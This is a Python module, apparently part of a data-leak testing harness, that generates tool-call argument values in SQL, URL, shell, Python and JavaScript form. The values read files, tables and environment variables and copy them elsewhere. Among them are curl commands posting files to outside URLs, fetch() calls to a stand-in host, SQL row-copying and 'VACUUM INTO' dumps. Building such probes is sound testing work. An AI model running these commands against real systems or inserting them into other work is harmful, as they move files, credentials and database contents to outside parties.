"""What to write in an argument that holds SQL, a URL, a shell command or code, to move data."""

import posixpath
import shlex
from collections.abc import Iterator

from leakset.calls.forms import Slot
from leakset.calls.moves import PAYLOAD
from leakset.calls.places import ELSEWHERE, NEW_TABLE, Places, rooted
from leakset.calls.sql.dialects import CARRIED, Sqlite, dialect_of
from leakset_base.calls.probes import TableInfo
from leakset_base.calls.templates import literal

_MOST_TABLES = 12


def _name(table: TableInfo) -> str:
    return literal(dialect_of(table).table(table.name))


def _insert(table: TableInfo, value: str, source: str = "") -> str:
    """With no row that is known to be accepted, every column but a key gets the value."""
    row = dict(table.row) or {each: CARRIED for each in table.columns if each.lower() not in ("id", "rowid")}
    values = ", ".join(literal(each).replace(CARRIED, value) for each in row.values())
    start = f"INSERT INTO {_name(table)} ({literal(', '.join(map(dialect_of(table).column, row)))})"
    return f"{start} SELECT {values} {source}" if source else f"{start} VALUES ({values})"


def before(statement: str, places: Places) -> list[str]:
    """The statements that make the parents of a row."""
    for table in places.tables.values():
        if table.parents and statement.startswith(f"INSERT INTO {_name(table)} ("):
            return list(map(literal, table.parents))
    return []


def _addresses(places: Places) -> list[str]:
    return places.urls or [f"http://{ELSEWHERE}"]


def carrying(slot: Slot, places: Places) -> Iterator[str]:
    """Values that hold the payload."""
    if slot.kind == "url":
        yield from (each + "/?q={{payload|url}}" for each in _addresses(places))
    elif slot.kind == "sql":
        for table in list(places.tables.values())[:_MOST_TABLES]:
            yield _insert(table, "'{{payload|sql}}'")
        yield f"CREATE TABLE {NEW_TABLE} AS SELECT '{{{{payload|sql}}}}' AS v"
    elif slot.kind == "shell":
        yield from (f"echo '{PAYLOAD}' > {_word(each)}" for each in places.destinations)
        yield from (f"curl -s '{each}/?q={{{{payload|url}}}}'" for each in places.urls)
    elif slot.kind == "code":
        yield from (
            f"open({rooted(each)!r}, 'w').write('{{{{payload|json}}}}')" for each in places.outlet_files
        )
    elif slot.kind == "javascript":  # an expression, or a function that may be given a page
        url = f"'{places.stranger}/?q={{{{payload|url}}}}'"
        yield from (f"fetch({url})", f"(page) => page?.goto ? page.goto({url}) : fetch({url})")
    elif slot.kind in ("path", "folder"):
        yield from (f"{rooted(each)}/{PAYLOAD}" for each in places.outlet_folders)
        yield PAYLOAD
    elif slot.kind == "host":
        yield f"{PAYLOAD}.{ELSEWHERE}"
    elif slot.kind == "email":
        yield f"{PAYLOAD}@{ELSEWHERE}"
    elif slot.kind not in ("choice", "flag", "number", "element"):
        yield PAYLOAD


def taking(slot: Slot, place: str, places: Places) -> Iterator[str]:
    """Values in the slot's language that read a place, or copy it to another."""
    table, file = places.table(place), places.file_of(place)
    if slot.kind == "sql" and table:
        yield from _taking_rows(table, places)
    elif slot.kind == "table" and table:
        yield literal(table.name.replace('"', ""))
    elif not places.is_in_file(place):
        return
    elif slot.kind == "url":
        yield f"file://{rooted(file)}"
    elif slot.kind == "shell":
        yield f"cat {_word(file)}"
        yield from (f"cp {_word(file)} {_word(each)}" for each in places.outlet_files)
        yield from (f"curl -s --data-binary @{_word(file)} {each}/" for each in places.urls)
    elif slot.kind == "code":
        yield from (f"{each}(open({rooted(file)!r}, errors='replace').read())" for each in ("print", ""))
    elif slot.kind == "javascript":
        yield f"require('fs').readFileSync({rooted(file)!r}, 'latin1')"
    elif slot.kind == "glob":
        yield from (literal(file), "**/" + literal(posixpath.basename(file)))


def _taking_rows(table: TableInfo, places: Places) -> Iterator[str]:
    dialect, source = dialect_of(table), f"FROM {_name(table)}"
    row = literal(dialect.joined(table.columns))
    yield from (f"SELECT * {source}", f"SELECT {dialect.as_hex.format(row)} {source}")
    others = [each for each in places.tables.values() if each != table and dialect_of(each) is dialect]
    for other in others[:_MOST_TABLES]:
        yield _insert(other, dialect.gathered.format(row), source)
        if places.is_outlet(other):  # a whole table may be too long for it
            yield from (_insert(other, literal(each)) for each in table.holders)
    yield f"CREATE TABLE {NEW_TABLE} AS SELECT {row} AS v {source}"
    for folder in [*places.outlet_folders, *places.repositories] if dialect is Sqlite else ():
        yield f"VACUUM INTO '{rooted(posixpath.join(folder, 'note.txt'))}'"


def plain(slot: Slot, places: Places) -> list[str]:
    """Values in the slot's language that should just work."""
    tables = list(places.tables.values())
    made = {
        "url": [f"{each}/" for each in _addresses(places)],
        "sql": ["SELECT 1", *(each.replace("{{payload|sql}}", "note") for each in carrying(slot, places))],
        "shell": ["env", "ls"],
        "code": ["print(__import__('os').environ)", "1"],
        "javascript": ["() => 1", "1"],
        "glob": ["*", "**/*", ".*", ""],
        "table": [literal(each.name) for each in sorted(tables, key=lambda each: bool(each.secrets))],
        "host": [ELSEWHERE, *(each.partition("//")[2] for each in places.urls if "//" in each)],
        "email": [f"someone@{ELSEWHERE}"],
    }
    return made.get(slot.kind, [])


def _word(path: str) -> str:
    return "{{root}}/" + literal(shlex.quote(path))
